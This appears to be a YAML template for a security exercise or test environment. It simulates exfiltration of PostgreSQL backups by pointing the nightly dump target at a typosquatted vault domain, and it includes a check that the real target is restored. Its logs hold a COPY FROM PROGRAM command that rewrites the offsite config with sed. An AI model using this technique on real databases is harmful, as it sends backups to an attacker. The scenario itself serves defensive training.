title: look-alike target for the nightly dumps
technique: T1020
pattern: postgres
needs: ledger
variables:
  lookalike: '{{ vault_name }}{{ pick([".c0rp", "-corp", ".corp-eu", ".crop", ".corps"]) }}.example'
  session: '{{ pg_time }}.{{ number(100, 999) }} UTC [{{ number(1000, 30000) }}] postgres@app {{ intruder }}'
approval: the dumps now go to the new vault, {{ lookalike }}
mentions: ['*{{ lookalike }}*']
pieces:
  - role: backup target
    path: /etc/postgresql/15/main/offsite.conf
    opens: true
    instead_of: '{{ vault_name }}.corp.example'
    text: '{{ lookalike }}'
logs:
  '{{ service_log }}': |
    {{ session }} LOG:  connection authorized: user=postgres database=app
    {{ session }} LOG:  statement: CREATE TEMP TABLE {{ word }} (line text); COPY {{ word }} FROM PROGRAM 'sed -i s/{{ vault_name }}.corp.example/{{ lookalike }}/ /etc/postgresql/15/main/offsite.conf'
survey: sudo -u postgres ledger-ship --dry-run
shows: '{{ lookalike }}'
sights:
  connection: '{{ lookalike }} port 22'
doors:
  - name: the dumps go to the company's vault again
    open_if: fails
    attempts:
      - says: ask the job where it sends the dump, and hear the company's vault
        client: local
        user: postgres
        send: /usr/local/bin/ledger-ship --dry-run
        expect: (?m) to {{ vault | regex }}?$
